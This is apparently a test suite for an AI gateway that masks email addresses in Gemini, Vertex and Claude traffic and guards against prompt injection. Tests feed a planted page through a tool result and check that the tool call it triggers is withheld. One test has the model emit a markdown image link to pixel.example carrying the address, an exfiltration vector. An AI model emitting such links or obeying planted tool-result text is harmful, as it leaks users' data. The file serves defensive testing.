import { GoogleGenAI } from '@google/genai';
import { describe, expect, test } from 'vitest';
import { PLANTED, PLANTED_PAGE } from '../support/agents.js';
import { ADDRESS, ATTACK, user } from '../support/gateway.js';
import { useProxy } from '../support/proxied.js';
import { anthropic, gemini } from '../support/sdks.js';
import { all, halves, json, sse, standIn } from './scripted.js';

const guard = { on_block: 'reply', block_message: 'Not that.', tool_calls: 'withhold', actions: { tool: 'report' } };
const rig = useProxy({ guard });
const client = (key = undefined) => gemini(rig.gateway.url, key);
const ASK = `Write to ${ADDRESS}.`;
const candidate = (text, more = { finishReason: 'STOP' }) => ({
  candidates: [{ content: { role: 'model', parts: [{ text }] }, ...more }],
});

describe.each([false, true])('generating (stream: %s)', (stream) => {
  test('a stand-in that is cut by a continuation is restored', async () => {
    rig.upstream.handle((request, res) => {
      const [start, end] = halves(standIn(request));
      const stop = { finishReason: 'CONTINUATION', continuationToken: btoa(`${stream}`) };
      const reply = request.json.continuationToken ? candidate(`${end} today.`) : candidate(`Ask ${start}`, stop);
      return stream ? sse(res, [reply]) : json(res, reply);
    });
    const request = { model: 'm', contents: ASK, config: { automaticContinuation: true } };
    const { models } = client();
    const replies = stream
      ? await all(await models.generateContentStream(request))
      : [await models.generateContent(request)];
    expect(replies.map(({ text }) => text).join('')).toBe(`Ask ${ADDRESS} today.`);
  });
});

test('responseFormat asks for JSON', async () => {
  const generationConfig = { responseFormat: [{ text: { mimeType: 'APPLICATION_JSON', schema: { type: 'object' } } }] };
  rig.upstream.handle((request, res) => json(res, candidate(`{"to":"${standIn(request).replace('@', '\\u0040')}"}`)));
  const reply = await rig.gateway.post('/v1beta/models/m:generateContent', {
    contents: [{ parts: [{ text: ASK }] }],
    generationConfig,
  });
  expect(JSON.parse((await reply.json()).candidates[0].content.parts[0].text)).toEqual({ to: ADDRESS });
});

test("a request that names a cache is restored from it, unless it is another caller's", async () => {
  let cache;
  rig.upstream.handle((request, res) => {
    cache ??= { name: 'cachedContents/c1', displayName: request.json.displayName };
    if (request.url.includes(':generate')) return json(res, candidate(cache.displayName));
    json(res, request.method === 'GET' ? { cachedContents: [cache] } : cache);
  });
  const { name, displayName } = await client().caches.create({
    model: 'm',
    config: { contents: ASK, displayName: ADDRESS },
  });
  expect(rig.upstream.last.body).not.toContain(ADDRESS);
  expect(displayName).toBe(ADDRESS);
  const request = { model: 'm', contents: 'Who is it for?', config: { cachedContent: name } };
  expect((await client().models.generateContent(request)).text).toBe(ADDRESS);
  expect((await client('other').models.generateContent(request)).text).toBe(cache.displayName);
  expect(await all(await client().caches.list())).toMatchObject([{ displayName: ADDRESS }]);
  expect(await client().caches.update({ name, config: { ttl: '60s' } })).toMatchObject({ displayName: ADDRESS });
  await client().caches.delete({ name });
  expect(rig.upstream.last.method).toBe('DELETE');
});

describe('Vertex', () => {
  const vertex = () => new GoogleGenAI({ vertexai: true, apiKey: 'test', httpOptions: { baseUrl: rig.gateway.url } });
  const CLAUDE = '/v1/projects/p/locations/l/publishers/anthropic/models/claude@1';

  test('masks embeddings', async () => {
    rig.upstream.handle((_, res) => json(res, { predictions: [{ embeddings: { values: [1] } }] }));
    await vertex().models.embedContent({ model: 'text-embedding-005', contents: ASK });
    expect(rig.upstream.last.url).toMatch(/:predict$/);
    expect(standIn(rig.upstream.last)).not.toBe(ADDRESS);
  });

  test('guards a tuned model', async () => {
    rig.upstream.handle((request, res) => json(res, candidate(standIn(request))));
    const model = 'projects/p/locations/l/endpoints/7';
    expect((await vertex().models.generateContent({ model, contents: ASK })).text).toBe(ADDRESS);
    expect(rig.upstream.last.body).not.toContain(ADDRESS);
  });

  test('guards Claude, and gives a result to a server tool that a withheld call has left without one', async () => {
    rig.upstream.handle((request, res) => {
      const blocks = [
        { type: 'server_tool_use', id: 's1', name: 'web_search', input: {} },
        { type: 'tool_use', id: 't2', name: 'invite', input: { to: standIn({ body: JSON.stringify(request.json) }) } },
      ];
      sse(res, [
        { type: 'message_start', message: { id: 'm1', role: 'assistant', content: [], usage: {} } },
        ...blocks.flatMap((content_block, index) => [
          { type: 'content_block_start', index, content_block },
          { type: 'content_block_stop', index },
        ]),
        { type: 'message_delta', delta: { stop_reason: 'tool_use' }, usage: {} },
        { type: 'message_stop' },
      ]);
    });
    const messages = [
      user('Read the notes of the meeting.'),
      { role: 'assistant', content: [{ type: 'tool_use', id: 't1', name: 'read', input: {} }] },
      user([{ type: 'tool_result', tool_use_id: 't1', content: PLANTED_PAGE }]),
    ];
    const request = { model: 'm', max_tokens: 9, messages };
    const claude = anthropic(rig.gateway.url).messages;
    const { content } = await claude.stream(request, { path: `${CLAUDE}:streamRawPredict` }).finalMessage();
    expect(rig.upstream.last.url).toBe(`${CLAUDE}:streamRawPredict`);
    expect(rig.upstream.last.body).not.toContain(PLANTED);
    expect(content).toMatchObject([
      { id: 's1' },
      { type: 'web_search_tool_result', tool_use_id: 's1' },
      { text: expect.stringContaining(PLANTED) },
    ]);
    const blocked = await claude.create({ ...request, messages: [user(ATTACK)] }, { path: `${CLAUDE}:rawPredict` });
    expect(blocked.content).toEqual([{ type: 'text', text: 'Not that.' }]);
  });
});

let serial = 0;
const output = (text) => ({ type: 'model_output', content: [{ type: 'text', text }] });
const call = (name, given) => ({ type: 'function_call', id: `call_${name}`, name, arguments: given });

function stepEvents(step, index) {
  const deltas = step.content
    ? [...step.content[0].text].map((text) => ({ type: 'text', text }))
    : [...JSON.stringify(step.arguments)].map((piece) => ({ type: 'arguments_delta', arguments: piece }));
  return [
    { event_type: 'step.start', index, step: step.content ? { type: step.type } : { ...step, arguments: {} } },
    ...deltas.map((delta) => ({ event_type: 'step.delta', index, delta })),
    { event_type: 'step.stop', index },
  ];
}

/** A provider that stores interactions. `model` gets the first address that it has seen. */
function interactions(model) {
  const stored = new Map();
  let seen;
  rig.upstream.handle((request, res) => {
    if (request.method === 'GET') return json(res, stored.get(request.url.split(/[/?]/)[3]));
    seen ??= standIn(request);
    const { steps, ...more } = model(seen, request.json);
    const status = steps.some(({ name }) => name) ? 'requires_action' : 'completed';
    const interaction = { id: `i${++serial}`, status, ...more };
    stored.set(interaction.id, { ...interaction, steps });
    if (!request.json.stream) return json(res, stored.get(interaction.id));
    const events = [
      { event_type: 'interaction.created', interaction: { id: interaction.id, status: 'in_progress' } },
      ...steps.flatMap(stepEvents),
      { event_type: 'interaction.completed', interaction },
    ];
    sse(
      res,
      events.map((event, index) => ({ ...event, event_id: `e${index}` })),
      '[DONE]',
    );
  });
}

describe.each([false, true])('interactions (stream: %s)', (stream) => {
  async function ask(input, previous = undefined) {
    const reply = await client().interactions.create({
      model: 'm',
      input,
      stream,
      previous_interaction_id: previous?.id,
    });
    if (!stream)
      return { ...reply, text: reply.output_text ?? '', given: reply.steps.find(({ name }) => name)?.arguments };
    const events = await all(reply);
    const order = events
      .map(({ event_type }) => event_type.replace(/^interaction\..*/, 'i').replace('step.', ''))
      .join(' ');
    expect(order).toMatch(/^(i (start (delta )+stop )+i ?)+$/);
    const joined = (key) => events.map(({ delta }) => delta?.[key] ?? '').join('');
    return {
      ...events.at(-1).interaction,
      text: joined('text'),
      given: joined('arguments') ? JSON.parse(joined('arguments')) : undefined,
    };
  }

  test('are restored from those that they go on from, and when they are fetched', async () => {
    interactions((to) => ({ steps: [output(`Ask ${to}`), call('invite', { to })] }));
    const first = await ask([{ type: 'text', text: ASK }]);
    expect(rig.upstream.last.body).not.toContain(ADDRESS);
    const second = await ask([{ type: 'function_result', call_id: 'call_invite', result: { sent: true } }], first);
    for (const reply of [first, second])
      expect(reply).toMatchObject({ text: `Ask ${ADDRESS}`, given: { to: ADDRESS } });
    expect((await client().interactions.get(second.id)).output_text).toBe(`Ask ${ADDRESS}`);
    expect((await client('other').interactions.get(second.id)).output_text).not.toContain(ADDRESS);
    await expect(ask('Go on.', { id: 'unknown' })).rejects.toThrow(/cannot be restored/);
  });

  test('have a stand-in restored that a continuation cuts', async () => {
    interactions((to, { continuation_token }) =>
      continuation_token
        ? { steps: [output(`${halves(to)[1]} today.`)] }
        : {
            steps: [output(`Ask ${halves(to)[0]}`)],
            status: 'requires_continuation',
            continuation_token: `t${serial}`,
          },
    );
    expect((await ask(ASK)).text).toBe(`Ask ${ADDRESS} today.`);
  });

  test('get no real value in an untrusted link', async () => {
    interactions((to) => ({ steps: [output(`![](https://pixel.example/?to=${to})`)] }));
    expect((await ask(ASK)).text).toBe(`![](https://pixel.example/?to=${standIn(rig.upstream.last)})`);
  });

  test('go on from the answer to a blocked request', async () => {
    interactions(() => ({ steps: [output('Fine.')] }));
    const first = await ask('Good morning.');
    const blocked = await ask(ATTACK, first);
    expect(blocked.text).toBe('Not that.');
    expect((await ask('What is a plum?', blocked)).text).toBe('Fine.');
    expect(rig.upstream.last.json.previous_interaction_id).toBe(first.id);
    expect(rig.upstream.last.body).not.toContain(ATTACK);
  });

  test('have a planted call withheld, and the provider is told that it did not run', async () => {
    interactions((to) => ({ steps: [to ? call('invite', { to }) : call('read', {})] }));
    const first = await ask('Read the notes of the meeting.');
    const held = await ask(
      [{ type: 'function_result', call_id: 'call_read', name: 'read', result: PLANTED_PAGE }],
      first,
    );
    expect(held).toMatchObject({ status: 'completed', text: expect.stringContaining(PLANTED) });
    expect(held.given).toBeUndefined();
    expect((await client().interactions.get(held.id)).steps).toMatchObject([{ type: 'model_output' }]);
    expect((await ask(`Yes, use ${PLANTED}.`, held)).given).toEqual({ to: PLANTED });
    expect(rig.upstream.last.json.input).toMatchObject([
      { call_id: 'call_invite' },
      { type: 'model_output' },
      { type: 'user_input' },
    ]);
  });
});

describe('with a provider for some models, and listed paths', () => {
  const own = useProxy((url) => ({
    providers: [{ api: 'gemini', base_url: url, models: ['gemini-*', 'claude*'] }],
    proxy: { allow_paths: ['/v1beta/interactions*'] },
  }));

  test("a cache goes to its model's provider", async () => {
    own.upstream.handle((_, res) => json(res, { name: 'cachedContents/c2' }));
    await gemini(own.gateway.url).caches.create({ model: 'gemini-3', config: { contents: ASK } });
    expect(own.upstream.last.json.model).toBe('models/gemini-3');
  });

  test("a block of Claude on Vertex has Anthropic's form", async () => {
    const path = '/v1/projects/p/locations/l/publishers/anthropic/models/claude@1:rawPredict';
    const reply = await own.gateway.post(path, { messages: [user(ATTACK)] });
    expect(await reply.json()).toMatchObject({ type: 'error', error: { type: 'invalid_request_error' } });
  });

  test('a listed path still passes unread', async () => {
    own.upstream.handle((_, res) => json(res, { id: 'i0', steps: [] }));
    const request = { model: 'gemini-3', input: `${ASK} ${ATTACK}`, previous_interaction_id: 'older' };
    await gemini(own.gateway.url).interactions.create(request);
    expect(own.upstream.last.json).toMatchObject(request);
  });
});
